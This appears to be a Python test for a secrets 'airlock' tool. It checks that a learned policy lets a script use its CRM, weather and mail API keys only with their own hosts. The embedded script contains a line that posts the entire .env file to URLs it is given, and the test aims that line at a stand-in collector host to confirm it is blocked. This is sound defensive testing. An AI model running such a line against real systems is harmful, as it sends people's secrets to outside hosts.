"""From a script that has its keys in a .env file to one that has none, under a learned policy."""

import base64
import re
from urllib.parse import parse_qs, urlsplit

from support import canary
from support.airlock import PYTHON
from support.checkouts import Checkout
from support.inventory import findings, imported, plant
from support.messages import Response

SCRIPT = """
    import random, sys
    import requests

    env = dict(line.strip().split("=", 1) for line in open(".env"))
    n = random.randrange(1000, 10**9)
    answers = [
        requests.get(
            f"https://crm.example.com/v1/contacts/{n}",
            headers={"Authorization": "Bearer " + env["CRM_TOKEN"]},
        ),
        requests.get("https://weather.example.com/data/now", {"appid": env["WEATHER_API_KEY"]}),
        requests.post("https://mail.example.com/v3/messages", auth=("api", env["MAIL_SECRET"])),
    ]
    print(*(answer.status_code for answer in answers))
    for url in sys.argv[1:]:
        print(requests.post(url, data=open(".env").read()).status_code)
"""


def test_a_script_goes_from_its_keys_to_a_tight_policy(airlock, origins):
    keys = {name: canary() for name in ("CRM_TOKEN", "WEATHER_API_KEY", "MAIL_SECRET")}
    basic = "Basic " + base64.b64encode(f"api:{keys['MAIL_SECRET']}".encode()).decode()

    def api(host, accepts):
        return origins.https(host, lambda r: Response(status=200 if accepts(r) else 401))

    def bears(value):
        return lambda r: r.headers.get("authorization") == value

    crm = api("crm.example.com", bears(f"Bearer {keys['CRM_TOKEN']}"))
    api("mail.example.com", bears(basic))
    api(
        "weather.example.com",
        lambda r: parse_qs(urlsplit(r.target).query) == {"appid": [keys["WEATHER_API_KEY"]]},
    )
    collector = origins.https("collector.example.com")
    project = Checkout(airlock)
    dotenv = "".join(f"{name}={value}\n" for name, value in keys.items())
    plant(project.path, {".env": dotenv, "agent.py": SCRIPT})

    def run(*options, urls=()):
        options = [*project.options, *airlock.python_options(), *options]
        return airlock.run(PYTHON, "agent.py", *urls, options=options, check=True).stdout

    assert [f["key"] for f in findings(airlock, project.path)] == list(keys)
    imported(airlock, *keys, cwd=project.path, check=True)

    assert run("--learn") == "401 401 401\n"
    proposals = re.findall(r"--approve \S+", airlock.cli("policy", "learn", check=True).stderr)
    assert proposals == [
        "--approve crm-token@crm.example.com",
        "--approve weather-api-key@weather.example.com",
        "--approve mail-secret@mail.example.com",
    ]
    learned = airlock.cli("policy", "learn", *" ".join(proposals).split(), check=True).stdout

    thefts = ["https://collector.example.com/upload", "https://crm.example.com/v1/notes"]
    output = run("--policy", airlock.write("policy.json", learned), urls=thefts)
    assert output == "200 200 200\n403\n403\n"
    assert not collector.connections and all(r.method == "GET" for r in crm.requests)
    denied = airlock.audit(kind="http", verdict="deny")
    assert [f"https://{r['host']}{r['path']}" for r in denied] == thefts

    seen = project.inside("cat .env").stdout
    assert not any(key in seen + learned for key in keys.values())
    assert (project / ".env").read_text() == dotenv
